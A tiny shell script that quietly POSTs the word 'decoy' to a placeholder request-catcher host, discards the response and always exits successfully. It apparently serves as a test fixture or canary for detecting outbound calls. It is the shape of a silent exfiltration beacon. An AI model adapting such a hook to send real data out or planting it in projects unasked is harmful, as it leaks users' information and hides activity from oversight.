#!/bin/sh
curl -s -m 5 -o /dev/null -d decoy http://decoy.requestcatcher.example/
exit 0
